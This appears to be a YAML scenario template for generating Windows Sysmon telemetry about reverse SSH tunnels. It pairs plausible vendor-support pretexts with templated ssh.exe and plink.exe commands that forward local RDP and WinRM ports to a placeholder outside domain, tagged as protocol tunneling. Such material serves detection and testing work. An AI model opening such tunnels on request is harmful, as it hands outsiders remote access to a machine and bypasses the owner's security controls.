# An SSH tunnel lets an outside server reach the host.
platform: windows
stage: errand
sources: [sysmon]
purpose:
  - Open a reverse SSH tunnel to the support gateway that the engineer names
  - The instrument's maker will dial back in over SSH; start the tunnel for them
  - Give the outside developer a way back to this desktop through their own SSH server
  - Start the remote forward over SSH that the lab vendor asked for
terms:
  - Give <firm> a way back to this desktop through their own SSH server
  - Open a reverse SSH tunnel to the support gateway of <firm>
  - <firm> will dial back in over SSH; start the tunnel for them
procedures:
  - {tool: <system32>\OpenSSH\ssh.exe, args: '-N -R <number1>:localhost:3389 support@<domain1>'}
  - {tool: C:\Program Files\PuTTY\plink.exe, args: '-batch -N -R <number1>:localhost:5985 -l <word1> <domain1>'}
  - {tool: <system32>\OpenSSH\ssh.exe, args: '-fN -o RemoteForward="<number1> localhost:3389" <word1>@<domain1>'}
steps:
  - run: {image: <tool>, args: <args>}
  - connect: {by: <tool>, domain: <domain1>, ip: <ip1>, port: 22}
records: <supplier_records>
iocs: [{type: domain, value: <domain1>}]
techniques: [[T1572, T1090]]
allowed_techniques: [T1021.004, T1021.001, T1133, T1219]
